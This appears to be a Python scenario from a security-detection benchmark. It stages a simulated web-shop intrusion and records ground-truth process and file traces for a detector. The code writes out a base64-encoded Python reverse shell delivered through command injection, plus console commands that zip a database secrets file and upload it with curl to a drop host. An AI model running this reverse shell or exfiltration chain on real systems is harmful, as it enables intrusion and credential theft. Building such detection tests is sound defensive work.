"""An injected command decodes a Python program that puts a terminal on a socket, through which settings are stolen."""

from base64 import b64encode

from bench.stories.guest.machine import put
from bench.stories.guest.scenes import start_shop_host
from bench.stories.guest.stage import Stage
from bench.stories.guest.web import SERVER
from bench.stories.guest.world import CONSOLE_PORT
from bench.stories.truth import Step, Trace, Truth, chain, connection, file, process

SECRET, ARCHIVE, PAGE = "/etc/shop/database.env", "/tmp/.s.zip", "/srv/shop/uploads/.cache.page"


def play(stage: Stage) -> Truth:
    site = start_shop_host(stage)
    put(SECRET, "PASSWORD=not-a-real-password\n", 0o600, "www-data")
    intruder, console, drop = stage.address(), stage.address(), stage.address()
    stage.world.typed[console] = (
        *("id", "ls /etc/shop", f"zip -q {ARCHIVE} {SECRET}", f"curl -s -F f=@{ARCHIVE} http://{drop}/up"),
        *(f"cp /srv/shop/status.page {PAGE}", "exit"),
    )
    program = (
        f's=socket.create_connection(("{console}",{CONSOLE_PORT}));'
        '[os.dup2(s.fileno(),n) for n in (0,1,2)];pty.spawn(["/bin/bash","--norc"])'
    )
    encoded = b64encode(f"python3 -IS -c 'import socket,os,pty;{program}'".encode()).decode()

    with stage.recording("web1"):
        site.await_visits(120, 200)
        attack = site.inject(intruder, f"echo {encoded} | base64 -d | sh")
        stage.world.await_requests(drop)
        site.await_visits(30, 60)

    roles = {
        "attack": attack.connection,
        "server": SERVER,
        "injected": process("dash", "* base64 -d *"),
        "base64": process("base64"),
        "sh": process("dash", "sh"),
        "python": process("python3*", "*pty.spawn*"),
        "console": connection(console),
        "shell": process("bash", "*--norc"),
        "secret": file(SECRET),
        "zip": process("zip"),
        "archive": file(ARCHIVE),
        "curl": process("curl"),
        "drop": connection(drop),
        "cp": process("cp", f"*{PAGE}"),
        "page": file(PAGE),
    }
    entry = chain("attack", "server", "injected", "base64", "sh", "python", "shell")
    theft = [*chain("shell", "zip", "archive", "curl", "drop"), Step("shell", "curl")]
    page = chain("shell", "cp", "page")
    return Truth(
        roles,
        [
            Trace("backward", f"ip:{drop}", [*entry, *theft, Step("secret", "zip")], ("attack",), fallback="curl"),
            Trace("backward", f"file:{PAGE}", [*entry, *page, Step("console", "python")], ("attack",), fallback="cp"),
            Trace("forward", f"ip:{intruder}", [*entry, *theft, *page], fallback="injected", cleans_up=True),
        ],
        leftovers=("archive", "page"),
        by_products=("/home/www-data/.bash_history",),
    )
